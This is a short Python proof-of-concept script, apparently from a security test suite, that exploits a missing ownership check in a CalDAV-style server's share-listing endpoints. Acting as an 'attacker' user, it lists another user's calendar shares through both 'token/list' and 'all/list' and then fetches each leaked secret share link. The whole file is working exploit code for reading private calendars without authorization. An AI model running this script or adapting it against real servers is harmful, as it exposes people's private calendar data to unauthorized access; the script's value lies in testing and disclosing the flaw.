"""Both ways to list a calendar's shares forget whose they are, and so give its secret link away."""

import json
import sys

from dav import User

told = json.load(sys.stdin)
attacker, calendar = User(told["host"], told["port"]), told["hint"].rpartition("/")[0] + "/"
for kind in ("token", "all"):
    for share in attacker.sharing(f"{kind}/list", PathMapped=calendar).json()["Content"]:
        print(attacker.send("GET", share["PathOrToken"], status=None))
